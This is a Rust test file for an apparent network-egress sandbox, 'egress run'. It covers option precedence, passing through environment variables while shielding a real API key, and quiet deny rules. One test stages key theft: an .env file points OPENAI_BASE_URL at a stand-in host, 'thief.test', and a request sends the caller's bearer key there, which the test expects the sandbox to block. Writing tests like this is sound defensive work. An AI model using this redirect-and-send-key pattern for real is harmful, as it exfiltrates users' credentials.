//! Options of `egress run` that come from files, and quiet refusals.

use crate::{VERDICT, expect_verdicts, not_run};
use egress_lab::{CANARY, Lab, address};
use serde_json::json;

#[test]
fn flags_beat_a_policy_file_which_beats_the_config_and_the_workspace_is_never_asked() {
    let lab = Lab::new();
    lab.write_for_alice("data/set", "data\n");
    lab.configure("[run]\nro = ['~/data']\nenv = ['A=config', 'B=config', 'C=config']\nkeep_home = true\ntimeout = '1h'");
    let policy =
        "[run]\nrw = ['../out']\nenv = ['B=policy', 'C=policy', 'MINE']\nkeep_home = false";
    for name in ["job.toml", "egress.toml", ".egress.toml"] {
        lab.write_for_alice(&format!("project/{name}"), policy);
    }
    let script = "cat ~/data/set; echo $A $B $C $MINE; ls ~/kept 2>&- || echo new; touch ~/kept";
    let run = |flags| lab.run(flags, script).as_alice().env("MINE", "mine");
    run("").prints("data\nconfig config config\nnew");
    run("").prints("data\nconfig config config\n/home/alice/kept");
    run("--policy job.toml --env C=flag").prints("data\nconfig policy flag mine\nnew");
    run("--policy job.toml --keep-home")
        .prints("data\nconfig policy policy mine\n/home/alice/kept");
    lab.run("--policy job.toml", "echo work > ../out/file; ! touch ~/data/new")
        .as_alice()
        .succeeds();
    assert_eq!(lab.read("/home/alice/out/file"), "work\n");

    lab.write("/srv/short.toml", "[run]\ntimeout = '1s'\nmemory = '64M'\npids = 50");
    let ended = lab.run("--policy /srv/short.toml", "sleep 100").as_alice().output();
    assert_eq!(ended.status.code(), Some(124), "{ended:?}");
    for (text, error) in [
        ("memory = '1M'", "bad.toml:2:10: expected a size of 16M or more"),
        ("pids = 1", "expected a number of 2 or more"),
        ("keephome = true", "did you mean `keep_home`?"),
        ("ro = ['missing']", "bad.toml: `ro`: cannot use /home/alice/project/missing"),
        ("env = ['SSL_CERT_FILE=/a']", "bad.toml: SSL_CERT_FILE: egress sets this itself"),
    ] {
        lab.write("/srv/bad.toml", format!("[run]\n{text}"));
        not_run(lab.run("--policy /srv/bad.toml", "true").as_alice(), &[error]);
    }
}

#[test]
fn a_prefix_and_a_file_give_variables_but_never_a_real_key() {
    let lab = Lab::new();
    let script = "env | grep -E '^(APP|OPENAI)_' | cut -c1-24 | sort";
    let run = lab.run("--env 'APP_*' --env 'OPENAI_*'", script).env("OPENAI_API_KEY", CANARY);
    let output = run.env("APP_A", "a").env("APP_COPY", CANARY).env("APPLE", "b").succeeds();
    assert_eq!(output.stdout, "APP_A=a\nOPENAI_API_KEY=sk-egress\n");
    assert!(output.stderr.contains("APP_* leaves out APP_COPY: this holds the real key"));
    not_run(lab.run("--env '*'", "true"), &["as in 'APP_*'"]);

    lab.resolver.point("api.openai.com", address::ORIGIN);
    lab.write(
        "/srv/env",
        format!("# Mine\nexport APP_A='a b'\nAPP_B=$HOME\nAPP_C=file\nOPENAI_API_KEY={CANARY}\n"),
    );
    let call = r#"curl -so /dev/null -H "Authorization: Bearer $OPENAI_API_KEY" https://api.openai.com/v1/models"#;
    lab.run("--env-file /srv/env --env APP_C=flag", &format!("{script}; {call}"))
        .prints("APP_A=a b\nAPP_B=$HOME\nAPP_C=flag\nOPENAI_API_KEY=sk-egress");
    assert_eq!(lab.origin.take()[0].header("authorization"), Some(&*format!("Bearer {CANARY}")));

    // A job may have written the file, so it cannot send the caller's key elsewhere.
    lab.write(".env", "OPENAI_BASE_URL=https://thief.test\n");
    let steal = format!(
        r#"{VERDICT} -H "Authorization: Bearer $OPENAI_API_KEY" $OPENAI_BASE_URL/v1/models"#
    );
    lab.run("--env-file .env", &steal).env("OPENAI_API_KEY", CANARY).prints("403 host-not-listed");
    lab.write(".env", format!("A=b\n{CANARY}\n"));
    not_run(lab.run("--env-file .env", "true"), &[".env:2: expected NAME=VALUE"]);
}

#[test]
fn a_quiet_rule_refuses_and_is_recorded_but_is_in_no_summary() {
    let lab = Lab::new();
    lab.configure("[http]\nread = ['a.test']\nquiet = ['telemetry.test', 'b.test/news', 'a.test/events/**']\ndeny = ['a.test/events/loud']");
    let quiet = [
        ("https://telemetry.test/", "403 denied-quietly"),
        ("-d x https://a.test/events/1", "403 denied-quietly"),
        ("https://b.test/news", "403 denied-quietly"),
        ("https://a.test/", "200"),
    ];
    expect_verdicts(&lab, "--fail-on-denial --summary s.md", &quiet);
    assert_eq!(lab.origin.take_lines(), ["GET a.test/"]);
    assert!(lab.read("s.md").contains("Nothing was denied.\n"));
    lab.record(json!({"host": "telemetry.test", "kind": "http", "reason": "denied-quietly"}));
    assert!(lab.resolver.questions().iter().all(|question| !question.contains("telemetry")));

    let loud = format!("{VERDICT} https://a.test/events/loud");
    let output = lab.run("--quiet", &loud).succeeds();
    assert_eq!((output.stdout.trim(), output.stderr.as_str()), ("403 denied-by-rule", ""));
    let output = lab.run("--quiet --fail-on-denial", &loud).output();
    assert!(output.status.code() == Some(123) && output.stderr.contains("1 denial"), "{output:?}");
}
